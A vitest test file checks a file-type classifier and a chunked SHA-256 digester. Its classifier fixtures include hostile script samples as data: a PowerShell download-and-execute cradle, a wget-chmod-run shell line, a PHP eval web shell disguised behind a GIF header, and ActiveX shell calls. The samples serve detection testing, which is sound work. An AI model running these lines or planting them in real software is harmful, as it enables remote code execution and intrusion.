import { createHash } from 'node:crypto';
import { gzipSync } from 'node:zlib';
import { expect, test } from 'vitest';
import { Digester } from '@engine/ingest/protocols/kit/digest';
import { typeOfContent } from '@engine/ingest/protocols/kit/file-types';
import { bytesOf } from '../../support/conversation';
import { PROGRAM } from '../../support/protocol-samples/web';

const CONTENTS: Record<string, (string | Buffer)[]> = {
  program: [
    PROGRAM,
    '\xca\xfe\xba\xbe\0\0\0\x34',
    '\x7fELF\x02\x01\x01\0',
    '\xcf\xfa\xed\xfe\x07\0\0\x01',
    'PK\x03\x04\x14\0META-INF/MANIFEST.MF',
  ],
  script: [
    "IEX (New-Object Net.WebClient).DownloadString('http://a/b')",
    '$path = "$env:TEMP\\a"\r\nStart-Process $path',
    bytesOf('\xff\xfe', Buffer.from('[Convert]::FromBase64String($a)', 'utf16le')),
    '#!/bin/sh\necho hello',
    'cd /tmp; wget http://a/b; chmod +x b; ./b',
    'Dim a\r\nSub Go\r\nEnd Sub',
    'Set s = CreateObject("MSXML2.XMLHTTP")',
    'var s = new ActiveXObject("WScript.Shell"); s.Run("calc");',
    '<html><hta:application id="a"><script>go()</script>',
    '@echo off\r\ndir',
    'import os\ndef go():\n  pass',
    'GIF89a\x01\0\x01\0<?php eval($_POST[1]);',
    '<%@ page import="java.io.*" %>',
  ],
  page: [
    '\xef\xbb\xbf\n<!DOCTYPE html><pre>powershell -enc AAAA</pre>',
    '(function(){var a=new ActiveXObject("Microsoft.XMLHTTP");window.a=a})()',
    'const go = (a) => { if (a) { return $.get(a) } }; let b = 1;',
    '!function(){var e=this.a;e.set-width (1);e["get-value"]=$true}',
  ],
  text: [
    'MZ is how these notes begin. They go on for long enough to hold the pointer of a header.',
    'To list files, type Get-ChildItem -Force. Then dim the lights.',
    '{"command": "IEX (New-Object Net.WebClient)"}',
    'body { color: red }',
    '<?xml version="1.0"?><a/>',
    'user=a&next=%2F',
  ],
  document: [
    '%PDF-1.7\n',
    '{\\rtf1\\ansi',
    'PK\x03\x04\x14\0[Content_Types].xml',
    '\xd0\xcf\x11\xe0\xa1\xb1\x1a\xe1\0',
  ],
  archive: [
    gzipSync('a'),
    bytesOf(Buffer.alloc(32768), '\x01CD001'),
    'PK\x03\x04\x14\0a.txt',
    "7z\xbc\xaf'\x1c\0\x04",
    'Rar!\x1a\x07\x01\0',
  ],
  image: ['\x89PNG\r\n\x1a\n\0\0\0\rIHDR', '\xff\xd8\xff\xe0\0\x10JFIF\0\x01', '<svg xmlns="a"></svg>'],
  media: ['OggS\0\x02\0\0'],
  data: ['\x03\x09\x81\x01\x55', bytesOf('MZ', Buffer.alloc(99, 0x05))],
};

test.each(Object.entries(CONTENTS))('content is known as %s', (type, contents) => {
  for (const content of contents) expect(typeOfContent(bytesOf(content)).type, String(content)).toBe(type);
});

test.each([1, 3999, 4000, 4001, 40_000])('%i bytes have their hash in pieces of any size', (size) => {
  for (const first of [0, 1]) {
    const bytes = Buffer.from(Array.from({ length: size }, (_, at) => first + ((at * at) % 251)));
    for (const piece of [7, 1000, size]) {
      const digester = new Digester();
      for (let at = 0; at < size; at += piece) digester.add(bytes.subarray(at, at + piece));
      expect(digester.finish()).toMatchObject({
        size,
        sha256: createHash('sha256').update(bytes).digest('hex'),
      });
    }
  }
});
